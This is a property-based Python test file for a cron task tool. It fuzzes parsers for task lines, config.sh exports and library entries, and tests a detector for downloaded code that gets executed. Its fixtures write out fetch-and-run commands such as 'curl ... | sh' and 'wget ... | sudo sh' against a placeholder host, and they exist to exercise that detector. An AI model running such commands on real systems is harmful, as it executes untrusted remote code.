"""`task` lines, config.sh, libraries and the download check, under generated input."""

import shlex
import subprocess

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from cronledger.model.errors.refusal import Refusal
from cronledger.model.shell.config_file import config_lines
from cronledger.model.shell.downloads import downloads_and_runs
from cronledger.model.shell.task_line import TaskLineError, format_task_line, parse_command
from cronledger.model.specs import Invocation
from cronledger.scripts.libraries.names import KINDS, Library, read_entry
from tests.faults.generated import (
    SECRET,
    assert_quotes_no_secret,
    assert_refused_as,
    fuzz,
    one_of,
    words,
)


def in_double_quotes(text):
    return '"' + text.replace("\\", "\\\\").replace('"', '\\"') + '"'


def spelt(text):
    """The text, and one of the ways to write it as one word."""
    spellings = [shlex.quote(text), "".join(f"\\{letter}" for letter in text) or "''"]
    if "$" not in text:
        spellings.append(in_double_quotes(text))
    return st.tuples(st.just(text), one_of(*spellings))


WORD = words(*" \t'\"\\$#~=|*;签x").flatmap(spelt)
LIMITS = {"": None, "-l": None, "-m 5s": 5000, "-l -m 2m": 120_000, "-m 1h": 3_600_000}
MODES = {
    "": ("plain", None, None),
    "now": ("now", None, None),
    "conc JD_COOKIE": ("conc", "JD_COOKIE", None),
    "conc A 2-max": ("conc", "A", "2-max"),
    "desi A": ("desi", "A", "1-max"),
    "desi _b 1  3-5": ("desi", "_b", "1 3-5"),
}


@fuzz
@given(
    one_of(*LIMITS),
    one_of("a.js", "dir/签到.py", "a b.sh").flatmap(spelt),
    one_of(*MODES),
    st.lists(WORD, max_size=3),
)
def test_a_task_line_has_its_parts(limit, script, mode, arguments):
    line = " ".join(["task", limit, script[1], mode, "--", *(typed for _, typed in arguments), "z"])
    passed_on = (*(text for text, _ in arguments), "z")
    expected = Invocation("direct", script[0], passed_on, *MODES[mode], LIMITS[limit])
    assert parse_command(line) == expected
    assert parse_command(format_task_line(expected)) == expected


TASK_PIECES = ["  ", "a.js", "x", "-m", "5s", "--", " now ", " desi ", " conc ", "1-2", SECRET]


@fuzz
@given(words(*" \t'\"\\$#~=|*签", *TASK_PIECES))
def test_junk_is_no_task_line_or_reads_back_as_it_is_shown(line):
    try:
        invocation = parse_command(line)
    except TaskLineError as error:
        assert_quotes_no_secret(error)
    else:
        assert parse_command(format_task_line(invocation)) == invocation


@settings(fuzz, max_examples=fuzz.max_examples // 5)
@given(words(*" \t#~=:签x}]!%", "\\\\", "\\ ", "\\'", "' \"\\#'", '"\' \\x\\\\"', "''"))
def test_a_typed_line_has_the_words_that_bash_gives_it(rest):
    line = f"task program x{rest}x"
    invocation = parse_command(line)
    if invocation.kind == "shell":
        assert "#" in rest or "~" in rest
        return
    script = f'task() {{ shift; printf "%s\\0" "$@"; }}; {line}'
    given_by_bash = subprocess.check_output(["bash", "-c", script], text=True)
    assert list(invocation.args) == given_by_bash.split("\0")[:-1]


@fuzz
@given(
    st.dictionaries(
        words(*"AB_", at_least=1),
        words(*" '\"\\$#~=|;签x").map("{}x".format).flatmap(spelt),
        min_size=1,
        max_size=4,
    ),
    one_of("\n", ";\n", " # it's a remark\n", "\n\n# export C=1\n"),
)
def test_a_config_file_has_its_values(variables, ending):
    text = "".join(f"export {name}={typed}{ending}" for name, (_, typed) in variables.items())
    found = [(line.name, line.value) for line in config_lines(text, "config.sh")]
    assert found == [(name, value) for name, (value, _) in variables.items()]


@fuzz
@given(words(*"\n '\"\\$#;{}", "export A=", "if ", "fi", "<<E", "E", "x", SECRET))
def test_each_line_of_a_junk_config_file_has_a_value_or_a_reason(rest):
    first, *others = config_lines(f"export FIRST=1\n{rest}", "config.sh")
    assert (first.name, first.value, first.left_because) == ("FIRST", "1", None)
    assert all(bool(line.value) != bool(line.left_because) for line in others)
    assert SECRET not in str([line.left_because for line in others])
    with pytest.raises(Refusal) as raised:
        config_lines(f"{rest}\0", "config.sh")
    assert_refused_as(raised.value, "config_not_text")


NAME = st.builds("{}{}".format, one_of(*"ab"), words(*"ab1-"))
VERSIONS = {"node": ["", "@1", "@^2.1"], "python": ["", "==1.0", ">=2", "[all]"], "system": [""]}
MIRROR = "https://mirror.invalid/simple"
OPTIONS = {"node": f"--registry {MIRROR} -g", "python": f"-U -i {MIRROR}", "system": "-t edge"}


@fuzz
@given(one_of(*KINDS), st.lists(NAME, min_size=1, max_size=4, unique=True), st.data())
def test_an_entry_has_its_libraries_and_no_option(kind, packages, data):
    names = [package + data.draw(one_of(*VERSIONS[kind])) for package in packages]
    typed = [data.draw(one_of(name, f"'{name}'", name.replace("==", " == "))) for name in names]
    options = data.draw(one_of("", OPTIONS[kind]))
    typed.insert(data.draw(st.integers(0, len(typed))), options)
    found = read_entry(kind, " ".join(typed) + data.draw(one_of("", " # a remark")))
    assert found == ([Library(kind, name) for name in names], bool(options))


@fuzz
@given(one_of(*KINDS), words(*" '\"\\@=<>-;#[", "a", "1", "-i", f"https://u:{SECRET}@h/", "签"))
def test_junk_is_no_entry_or_has_libraries_of_one_word(kind, text):
    try:
        names = [library.name for library in read_entry(kind, text).libraries]
    except Refusal as refusal:
        assert_refused_as(refusal, "library_invalid")
    else:
        assert names
        assert [name.split() for name in names] == [[name.lstrip("-")] for name in names]
        assert SECRET not in str(names)


SHELL = [*" \n'\"\\$(){}|;&<>`#=", "<<E", "E", "sh", "eval ", "$(", "exec("]
# Each is a download, what then runs it, and what only looks at it.
DOWNLOADS = [
    ("curl -fsSL https://h.invalid/x", " | {shell}", " | grep {shell}"),
    ("wget -qO- https://h.invalid/x", " | sudo {shell}", " | wc -l; {shell} other"),
    ("curl -o {file} https://h.invalid/x", " && {shell} {file}", " && {shell} other"),
    ("wget -O {file} https://h.invalid/x", "\nchmod +x {file}; ./{file}", "\ncat {file}"),
]


@fuzz
@given(one_of(*DOWNLOADS), one_of("sh", "bash"), NAME, one_of("", "cd /tmp; ", "echo 'a b'\n"))
def test_a_download_counts_only_if_it_is_run(forms, shell, file, before):
    download, runs, looks = (form.format(shell=shell, file=file) for form in forms)
    assert downloads_and_runs(before + download + runs)
    assert not downloads_and_runs(before + download + looks)


@fuzz
@given(words(*SHELL, "curl u", "get("), words(*SHELL))
def test_junk_neither_hides_a_download_nor_makes_one(junk, junk_with_no_download):
    assert downloads_and_runs(f"curl https://h.invalid/x | sh\n{junk}")
    assert not downloads_and_runs(f"echo http\n{junk_with_no_download}")
    assert downloads_and_runs(f"# curl u | sh\n{junk}") == downloads_and_runs(junk)
